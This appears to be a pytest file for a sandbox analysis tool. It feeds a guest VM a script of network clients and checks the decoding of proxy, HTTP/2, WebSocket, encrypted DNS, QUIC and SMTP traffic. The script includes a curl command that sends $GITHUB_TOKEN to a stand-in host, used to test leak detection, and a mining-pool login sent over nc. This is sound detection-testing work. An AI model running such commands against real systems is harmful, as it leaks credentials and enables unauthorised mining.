"""Proxies, HTTP/2, WebSocket, hidden DNS, pools and QUIC: real clients in a real guest, and the decoders alone."""

import io
import json
import struct
import subprocess
import zipfile

import pytest
from aioquic.quic.configuration import QuicConfiguration
from aioquic.quic.connection import QuicConnection
from hypothesis import given
from hypothesis import strategies as st
from scapy.layers.inet import UDP

from blastcell.network import _socks as socks
from blastcell.network._decoding._client_data import read_client_data
from blastcell.network._decoding._quic import quic_hellos
from blastcell.network._decoding._unreadable import unreadable_bytes
from blastcell.network._decoding.decode import decode_traffic
from blastcell.network._decoding.dns_over_https import asked_in
from blastcell.network._signatures import HTTP2_PREFACE
from tests.appliance import blocking
from tests.network.test_traffic import OUT
from tests.serving import Service

CLIENTS = r"""
curl -s -w ' %{http_version}\n' -o /dev/null -H "X-Key: $GITHUB_TOKEN" https://two.example/a.json
curl -s -w ' %{http_version}\n' -o /dev/null --http2-prior-knowledge -d plain http://two.example/in
curl -s https://two.example/big | wc -c
curl -s -x http://proxy.example:3128 https://by-connect.example/a.json
curl -s -x https://proxy.example:3129 https://by-tls.example/a.json
curl -s -x socks5h://user:word@proxy.example http://by-socks5.example/a.json
curl -s -x socks4a://proxy.example https://by-socks4.example/a.json
curl -s --doh-url https://dns.example/dns-query http://by-doh.example/a.json
curl -s 'https://dns.example/resolve?name=by-json.example' | grep -o '"Status": 0'
curl -s -w '%{http_code}\n' http://check.example/generate_204
curl -s http://check.example/success.txt http://check.example/ncsi.txt https://api.ipify.example/; echo
echo '{"id": 7, "method": "login", "params": {"login": "a"}}' | nc -N pool.example 3333 | grep -o '"status": "OK"'
python3 - <<END
import smtplib, socket, ssl
plain = socket.create_connection(("dns.example", 853))
with ssl.create_default_context().wrap_socket(plain, server_hostname="dns.example") as dot:
    dot.send(b"\0\x20ab\1\0\0\1\0\0\0\0\0\0\6by-dot\7example\0\0\1\0\1")
    print(dot.recv(99)[9])
with socket.create_connection(("chat.example", 80)) as link:
    link.send(b"GET /ws HTTP/1.1\r\nHost: chat.example\r\nUpgrade: websocket\r\nConnection: Upgrade\r\n"
              b"Sec-WebSocket-Key: dGhlIHNhbXBsZSBub25jZQ==\r\n\r\n")
    print(b"s3pPLMBiTxaQ9kYGzzhZRbK+xOo=" in link.recv(999))
    link.send(b"\x81\x85\1\1\1\1" + bytes(byte ^ 1 for byte in b"hello"))
    print(link.recv(99)[2:].decode())
with smtplib.SMTP("mail.example") as mail:
    print(mail.sendmail("a@a.example", "b@b.example", "word " * 40000))
END
"""
OK = '{"status": "ok"}'


@pytest.fixture(scope="module")
def run(shared_appliance):
    """The report, the capture with its keys, and the memory."""
    with Service(shared_appliance, slots=1) as service:
        files = {"file": ("a.sh", CLIENTS), "stage": ("big", bytes(3_000_000))}
        answer = service.api.post("/analyses", files=files, data={"stage_url": "https://two.example/big"})
        assert answer.status_code == 202, answer.text
        number = answer.json()["id"]
        report = service.report(number)
        return report, *(service.api.get(f"/analyses/{number}/{what}").content for what in ("pcapng", "memory"))


@pytest.mark.guest
def test_each_client_gets_what_it_expects(run):
    assert run[0]["run"]["stdout"].splitlines() == [
        *(" 2", " 2", "3000000", *[OK] * 5, '"Status": 0', "204", "success", "Microsoft NCSI203.0.113.45"),
        *('"status": "OK"', "1", "True", OK, "{}"),
    ]
    assert blocking(run[0]) == {}


@pytest.mark.guest
def test_what_went_through_them_is_reported(run):
    network = run[0]["network"]
    bodies = {request["url"]: request["body"] for request in network["http"]}
    assert bodies["http://two.example/in"] == "plain"
    assert {f"https://by-{way}.example/a.json" for way in ("connect", "tls", "socks4")} <= bodies.keys()
    assert "http://by-socks5.example/a.json" in bodies
    assert {f"by-{way}.example" for way in ("doh", "json", "dot")} <= {query["name"] for query in network["dns"]}
    assert ("websocket", "hello") in [(message["protocol"], message["text"]) for message in network["messages"]]
    assert [leak["path"] for leak in network["leaks"]] == ["$GITHUB_TOKEN"]
    values = [one["value"] for one in run[0]["indicators"]]
    assert "by-socks5.example" in values
    assert [value for value in values if value.startswith("198.1")] == []


@pytest.mark.guest
def test_the_capture_carries_a_key_for_each_handshake(run):
    report, capture, _ = run
    kinds = []
    at = 0
    while at < len(capture):
        kind, length = struct.unpack_from("<II", capture, at)
        kinds.append(kind)
        at += length
    assert at == len(capture)
    assert max(index for index, kind in enumerate(kinds) if kind == 10) < kinds.index(6)
    assert capture.count(b"CLIENT_TRAFFIC_SECRET_0 ") == len(report["network"]["tls"])


@pytest.mark.guest
@pytest.mark.full
def test_wireshark_shows_it_in_clear(run):
    command = ["tshark", "-r", "-", "-T", "fields", "-e", "http2.headers.path"]
    assert b"/big" in subprocess.run(command, input=run[1], capture_output=True, check=True).stdout


@pytest.mark.guest
def test_memory_can_be_downloaded(run):
    with zipfile.ZipFile(io.BytesIO(run[2])) as dumps:
        contents = {name: dumps.read(name, b"infected") for name in dumps.namelist()}
    assert any(b"word word word" in content for name, content in contents.items() if name.endswith(".bin"))
    assert len(contents) == 2 * run[0]["totals"]["memory"]


def quic_opening(name):
    client = QuicConnection(configuration=QuicConfiguration(server_name=name, alpn_protocols=["h3", "a" * 250] * 4))
    client.connect(("192.0.2.1", 443), now=0)
    return [datagram for datagram, _ in client.datagrams_to_send(now=0)]


def test_quic_gives_its_name_and_fingerprint_and_is_never_taken_for_all_that_was_said():
    datagrams = quic_opening("quick.example")
    assert len(datagrams) > 1
    traffic = decode_traffic(enumerate(bytes(OUT / UDP(sport=999, dport=443) / one) for one in reversed(datagrams)))
    (hello,) = traffic.network.tls
    assert hello.sni == "quick.example"
    assert hello.ja4.startswith("q13d")
    assert hello.ja4[8:10] == "h3"
    assert [gap.kind for gap in traffic.gaps] == ["quic_unanswered"]


def test_broken_http2_is_not_taken_for_whole():
    assert not read_client_data(HTTP2_PREFACE + b"\0\0\1\1\4\0\0\0\1\xff" + bytes(20), ()).is_whole


@pytest.mark.parametrize(
    ("sent", "is_readable"),
    [
        (json.dumps({"digest": "ab" * 32, "name": "Zoë"}, ensure_ascii=False).encode(), True),
        (b"a=" + b"dGhlIHdvcmRzIG9m" * 9, True),
        (bytes(range(200)), False),
        (b"a=" + bytes(range(200)).hex().encode(), False),
    ],
)
def test_what_can_be_read(sent, is_readable):
    assert (unreadable_bytes(sent) == 0) == is_readable


STARTS = (b"", b"\5\1\0", b"\5\1\2\1", b"\4\1", b"CONNECT a:1 HTTP/1.1\n\n", HTTP2_PREFACE, b"\xc0\0\0\0\1\x08")
UPGRADE = b"GET / HTTP/1.1\nUpgrade: websocket\n\n"


@given(st.sampled_from((*STARTS, UPGRADE)), st.binary(max_size=80))
def test_any_bytes_can_be_decoded(start, rest):
    data = start + rest
    assert all(unreadable_bytes(payload) <= len(data) for payload in read_client_data(data, [rest]).payloads)
    assert list(quic_hellos([data])) == []
    assert not socks.begins(data) or socks.handshake(data).end <= len(data)
    assert asked_in(f"https://a.example/resolve?name={rest.decode('latin-1')}&dns=&type={start!r}", b"") is None
